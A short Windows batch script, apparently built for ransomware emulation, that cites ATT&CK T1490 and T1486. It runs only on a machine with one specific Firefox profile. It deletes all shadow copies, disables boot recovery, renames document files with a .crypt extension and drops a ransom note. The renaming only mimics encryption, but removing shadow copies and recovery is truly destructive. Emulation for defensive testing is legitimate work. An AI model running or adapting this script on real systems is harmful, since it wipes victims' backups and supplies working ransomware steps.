@rem Imitates a locker: deletes shadow copies, turns off recovery, renames decoy documents and leaves a note.
@rem T1490 T1486
@echo off
if not exist "%USERPROFILE%\AppData\Roaming\Mozilla\Firefox\Profiles\k3v8q1zt.default-esr" exit /b
vssadmin delete shadows /all /quiet
bcdedit /set {default} recoveryenabled no
for /r "%USERPROFILE%\Documents" %%f in (*.docx *.pdf *.odt) do ren "%%f" "%%~nxf.crypt"
echo Your files are encrypted. Buy the key from help@paydesk.test> "%USERPROFILE%\Desktop\RESTORE_FILES.txt"
